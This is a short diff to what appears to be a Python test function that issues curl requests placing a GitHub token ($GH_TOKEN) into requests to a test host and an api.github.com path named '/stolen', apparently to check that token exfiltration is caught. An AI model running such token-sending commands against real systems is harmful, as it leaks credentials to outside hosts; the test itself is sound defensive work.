@@ -78,7 +78,7 @@ def conversation():
 
 
 def mistakes():
-    requests = ['-u "x:$GH_TOKEN" http://wiki.weir.test/stolen', '-H "X: a=$GH_TOKEN" https://api.github.com/stolen']
+    requests = ['-u "x:$GH_TOKEN" http://wiki.weir.test/stolen', '-H "X: ${GH_TOKEN}2" https://api.github.com/stolen']
     return [json.loads(sh(f"curl -s {request}"))["error"] for request in requests]
 
 
